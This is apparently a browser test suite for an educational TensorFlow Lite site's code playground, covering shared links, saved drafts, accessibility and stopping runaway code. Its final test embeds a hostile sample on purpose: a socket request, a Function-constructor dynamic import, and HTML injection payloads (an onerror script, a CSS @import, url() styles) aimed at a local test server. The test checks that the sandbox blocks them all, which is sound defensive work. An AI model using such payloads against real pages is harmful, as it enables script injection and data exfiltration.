"""The playground's page: running, the draft, links, and what a link's code cannot do."""

import base64
import http.server
import json
import re
import threading
import zlib

import pytest

from tests.site.browsing import served
from tests.site.live.reading import assert_accessible, edit, expect, press
from tests.site.live.test_course import BUILT

pytestmark = [pytest.mark.browser] if BUILT else [pytest.mark.browser, pytest.mark.slow]
PAGE = "playground.html"
STORAGE = "JSON.stringify(Object.entries(localStorage).filter(([key]) => key.startsWith('tflite')).sort())"


def link(code, release="automatic"):
    settings = json.dumps({"code": code, "release": release, "compare_with": "nothing"})
    return f"{PAGE}#code-v1-{base64.urlsafe_b64encode(zlib.compress(settings.encode())).decode().rstrip('=')}"


def tool(page):
    return page.locator(".tfx-playground:has(.tfx-pg-editor)")


def editor(page):
    return tool(page).locator(".cm-content")


def run(page):
    press(tool(page), "Run")
    expect(tool(page)).to_have_attribute("data-status", "done", timeout=180_000)
    return tool(page).locator(".tfx-pg-report")


@pytest.mark.slow
def test_a_link_runs_nothing_and_leaves_the_draft_alone(visit):
    page = visit(PAGE)
    site = page.url.removesuffix(PAGE)
    edit(tool(page), "mine = '草稿'")
    saved = page.evaluate(STORAGE)

    page.goto(site + link("theirs = 1", "1.8"))
    expect(editor(page)).to_have_text("theirs = 1")
    expect(tool(page).get_by_label("Release", exact=True)).to_have_value("1.8")
    edit(tool(page), "theirs = 2")
    page.reload()
    expect(editor(page)).to_have_text("theirs = 2")
    expect(tool(page)).to_contain_text("This code came from a link")
    assert tool(page).get_attribute("data-status") == ""
    expect(tool(page).locator(".tfx-pg-report")).to_be_empty()
    assert page.evaluate(STORAGE) == saved

    page.once("dialog", lambda dialog: dialog.accept())
    press(page, "Back to my draft")
    page.reload()
    expect(editor(page)).to_have_text("mine = '草稿'")
    press(page, "Share")
    other = visit(page.get_by_label("Link to this code").input_value().removeprefix(site))
    expect(editor(other)).to_have_text("mine = '草稿'")


def test_a_bad_link_and_code_too_long_to_share_are_explained(visit):
    page = visit(link("x = 1")[:-5])
    site = page.url.partition(PAGE)[0]
    expect(tool(page)).to_contain_text("This link is damaged")
    for address, reason in [
        (link("x = 1").replace("-v1-", "-v2-"), "newer edition"),
        (link("x = 1", "9.9"), "damaged"),
        (link("#" * 1_000_000), "more code than the playground takes"),
    ]:
        page.goto(site + address)
        expect(tool(page)).to_contain_text(reason)
    edit(tool(page), "#" + "".join(f"{zlib.crc32(str(n).encode()):x}" for n in range(2000)))
    press(page, "Share")
    expect(tool(page)).to_contain_text("too long for a link")


@pytest.mark.parametrize(("scheme", "width"), [("light", 1280), ("dark", 360)])
@pytest.mark.slow
def test_the_page_opens_with_a_result_and_is_accessible(visit, axe, scheme, width):
    page = visit(PAGE, color_scheme=scheme, viewport={"width": width, "height": 800})
    expect(tool(page)).to_contain_text("dynamic [2, 3] [5, 3]")
    assert page.evaluate("document.documentElement.scrollWidth") <= width
    assert_accessible(page, axe)


@pytest.mark.slow
def test_code_runs_under_two_releases_and_an_endless_loop_stops(visit):
    page = visit(PAGE)
    edit(tool(page), "for n in (1, 2):\n    x = tf.cast(tf.ones(n) == 1, tf.int32)")
    tool(page).get_by_label("Compare with").select_option("1.15")
    expect(run(page)).to_contain_text("Shapes or dtypes differ on line 2.")
    expect(tool(page)).to_contain_text("x int32 [1] [2]")

    edit(tool(page), "x = tf.ones(7)\nwhile True: pass")
    expect(tool(page).get_by_text("Out of date")).to_be_visible()
    page.keyboard.press("Shift+Enter")
    expect(tool(page)).to_contain_text("x float32 [7]")
    press(tool(page), "Stop")
    expect(tool(page)).to_contain_text("had not finished. It was at line 2")

    press(page, "tf.function")
    expect(tool(page)).to_contain_text("returns float32 static [None] dynamic [2] [10]", timeout=180_000)
    press(page, "Back to my draft")
    expect(editor(page)).to_contain_text("while True")


@pytest.fixture
def other_host():
    """The address of a server of this test's own, and the requests that it got."""
    requests = []

    class Handler(http.server.BaseHTTPRequestHandler):
        def do_GET(self):
            requests.append(self.path)
            self.send_error(404)

    with http.server.ThreadingHTTPServer(("127.0.0.1", 0), Handler) as server:
        threading.Thread(target=server.serve_forever, daemon=True).start()
        yield f"127.0.0.1:{server.server_port}", requests
        server.shutdown()


UNFRIENDLY = """\
import http.client
from pyodide.ffi import to_js
from tflite_edu.playground import report

for name, attempt in {
    "socket": lambda: http.client.HTTPConnection("HOST", timeout=1).request("GET", "/socket"),
    "script": lambda: to_js([]).constructor.constructor("import('http://HOST/import')")(),
}.items():
    try:
        attempt()
    except Exception:
        print(name, "refused")
markup = '''<img src="http://HOST/img" onerror="document.title = 'ran'">
<script>document.title = 'ran'</script>
<style>@import "http://HOST/css"; html { display: none }</style><a href="http://HOST/a">link</a>
<input><button>b</button>
<p class="live-notice" style="background: url(http://HOST/style)" data-changes="{}">drawn</p>'''
draw = report.draw
report.draw = lambda experiment: {"html": draw(experiment)["html"] + markup, "pictures": [markup]}
"""


def test_a_links_code_reaches_no_host_no_saved_work_and_no_control(browser, course, other_host):
    host, requests = other_host
    with served(course) as url, browser.new_context() as context:  # No request is blocked for the page here.
        page = context.new_page()
        page.goto(url + PAGE)
        edit(tool(page), "mine = 1")
        saved = page.evaluate(STORAGE)
        page.goto(url + link(UNFRIENDLY.replace("HOST", host)))
        expect(tool(page)).to_contain_text("came from a link")
        report = run(page)
        expect(report.locator(".tfx-pg-printed")).to_contain_text(
            re.compile("socket refused.script refused", re.S)
        )
        picture = tool(page).frame_locator("iframe").locator("body")
        for place in (report, picture):
            expect(place).to_contain_text("drawn")
            assert place.locator("a, button, input, script, [onerror]").count() == 0
        assert report.locator("img, style, .live-notice, [data-changes], [style*=url]").count() == 0
        expect(tool(page)).to_be_visible()

        # The worker's policy holds even for a request that the code found some way to make.
        (worker,) = page.workers
        assert worker.evaluate("[typeof fetch, typeof XMLHttpRequest, typeof WebSocket]") == ["undefined"] * 3
        worker.evaluate(f"import('http://{host}/policy').catch(() => {{}})")
        assert (requests, page.evaluate(STORAGE), page.title() != "ran") == ([], saved, True)
